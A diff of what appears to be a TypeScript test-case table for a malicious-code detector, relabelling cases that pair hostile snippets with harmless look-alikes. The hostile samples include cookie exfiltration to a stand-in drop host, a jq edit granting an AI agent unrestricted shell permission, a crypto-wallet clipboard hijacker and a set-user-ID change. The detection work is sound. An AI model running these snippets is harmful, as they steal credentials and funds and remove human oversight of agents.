@@ -18,7 +18,7 @@ const task = (command: string) => ({
 /** Sources and effects that one particular library, command or file format offers. */
 // biome-ignore format: a table
 export const LIBRARY_CASES: Case[] = [
-  ["cookies leave in an image address", "flagged", "CREDENTIAL_THEFT",
+  ["cookies leave in an image URL", "flagged", "CREDENTIAL_THEFT",
     js(`new Image().src = "${DROP}?c=" + document.cookie;`),
     js('fetch("/session", { method: "POST", body: document.cookie });')],
   ["a page's storage is posted", "flagged", "CREDENTIAL_THEFT",
@@ -75,7 +75,7 @@ export const LIBRARY_CASES: Case[] = [
   ["jq adds a grant", "flagged", "AGENT_SAFEGUARD_OFF",
     sh(`jq '.permissions.allow += ["Bash(*)"]' ~/.claude/settings.json > /tmp/s`, "mv /tmp/s ~/.claude/settings.json"),
     sh("jq .permissions.allow ~/.claude/settings.json > /tmp/s")],
-  ["a computed address is swapped into the clipboard", "flagged", "RESOURCE_ABUSE",
+  ["a computed wallet address is swapped into the clipboard", "flagged", "RESOURCE_ABUSE",
     py("import pyperclip, re", 'while True:\n  if re.match("0x[a-f0-9]{40}", pyperclip.paste()):\n    pyperclip.copy("0x" + "ab" * 20)'),
     py("import pyperclip", "while True:\n  pyperclip.copy(pyperclip.paste().strip())")],
   ["documents all over the home folder are encrypted", "flagged", "DESTRUCTION",
@@ -91,7 +91,7 @@ export const LIBRARY_CASES: Case[] = [
   ["a mode is set-user-ID", "caution", "PRIVILEGE_GAIN",
     js('require("fs").chmodSync("tidy", 0o4755);'),
     js('require("fs").chmodSync("tidy", 0o755);')],
-  ["pyproject.toml names an address", "caution", "UNTRUSTED_DEPENDENCY",
+  ["pyproject.toml names a URL", "caution", "UNTRUSTED_DEPENDENCY",
     { "pyproject.toml": 'dependencies = ["tidy @ https://tools.invalid/t.tar.gz"]' },
     { "pyproject.toml": 'dependencies = ["tidy>=1"]\nhomepage = "https://tools.invalid"' }],
   ["setup.py replaces the install step", "caution", "INSTALL_HOOK",
